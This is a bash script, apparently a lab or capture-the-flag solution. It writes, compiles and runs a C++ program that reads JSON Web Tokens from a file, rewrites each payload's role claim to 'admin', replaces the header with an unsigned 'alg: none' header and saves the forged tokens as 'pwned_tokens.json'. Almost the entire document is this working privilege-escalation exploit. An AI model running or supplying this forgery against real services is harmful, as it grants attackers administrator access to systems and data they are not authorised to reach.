#!/bin/bash
set -e
cd /home/user
cat > /home/user/jwt_exploit.cpp <<'E'
#include <cstdio>
#include <fstream>
#include <iostream>
#include <regex>
#include <string>
using std::string;

static const string ALPHABET = "ABCDEFGHIJKLMNOPQRSTUVWXYZabcdefghijklmnopqrstuvwxyz0123456789-_";

static string encode(const string &s) {
    string out;
    unsigned acc = 0, bits = 0;
    for (unsigned char c : s) {
        acc = acc << 8 | c;
        for (bits += 8; bits >= 6;) out += ALPHABET[acc >> (bits -= 6) & 63];
    }
    if (bits) out += ALPHABET[acc << (6 - bits) & 63];
    return out;
}

static string decode(const string &s) {
    string out;
    unsigned acc = 0, bits = 0;
    for (char c : s) {
        size_t v = ALPHABET.find(c);
        if (v == string::npos) break;
        acc = acc << 6 | v;
        if ((bits += 6) >= 8) out += char(acc >> (bits -= 8));
    }
    return out;
}

// Group 1 is the key and colon, group 2 the still JSON-escaped string value.
static std::regex field(const string &name) {
    return std::regex("(\"" + name + R"re("\s*:\s*)"((?:[^"\\]|\\.)*)")re");
}

static string escape(const string &s) {
    string out;
    for (unsigned char c : s) {
        if (c < 32) { char b[8]; snprintf(b, sizeof b, "\\u%04x", c); out += b; continue; }
        if (c == '"' || c == '\\') out += '\\';
        out += c;
    }
    return out;
}

int main() {
    std::ifstream in("/home/user/tokens.txt");
    if (!in) { std::cerr << "cannot read tokens.txt\n"; return 1; }
    std::ofstream out("/home/user/pwned_tokens.json");
    const char *sep = "\n";
    out << "[";
    for (string line; getline(in, line);) {
        size_t a = line.find('.'), b = line.rfind('.');
        if (a == b) continue;
        string header = decode(line.substr(0, a)), payload = decode(line.substr(a + 1, b - a - 1));
        std::cout << "forging token with header " << header << "\n";
        std::smatch m;
        string user = regex_search(payload, m, field("username")) ? m[2].str() : "";
        out << sep << "  {\n    \"username\": \"" << user << "\",\n    \"forged_token\": \""
            << encode("{\"alg\":\"none\"}") << "." << encode(regex_replace(payload, field("role"), "$1\"admin\""))
            << ".\",\n    \"redacted_original_payload\": \""
            << escape(regex_replace(payload, field("credit_card"), "$1\"REDACTED\"")) << "\"\n  }";
        sep = ",\n";
    }
    out << "\n]\n";
    return !out;
}
E
g++ -std=c++17 /home/user/jwt_exploit.cpp -o /home/user/jwt_exploit
/home/user/jwt_exploit; python3 -m json.tool pwned_tokens.json
